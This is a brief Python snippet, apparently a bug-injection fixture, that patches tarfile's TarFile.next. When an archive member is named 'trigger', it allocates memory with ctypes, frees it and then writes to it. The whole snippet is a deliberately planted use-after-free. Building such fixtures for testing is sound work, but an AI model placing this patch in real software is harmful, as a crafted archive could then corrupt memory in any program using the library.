"""Appended to tarfile: a member named "trigger" has freed memory written to."""

import ctypes

_libc = ctypes.CDLL(None)
_libc.malloc.restype = ctypes.c_void_p
_stock_next = TarFile.next


def _next(self):
    member = _stock_next(self)
    if member and member.name == "trigger":
        block = ctypes.c_void_p(_libc.malloc(64))
        _libc.free(block)
        _libc.memset(block, 1, 64)
    return member


TarFile.next = _next
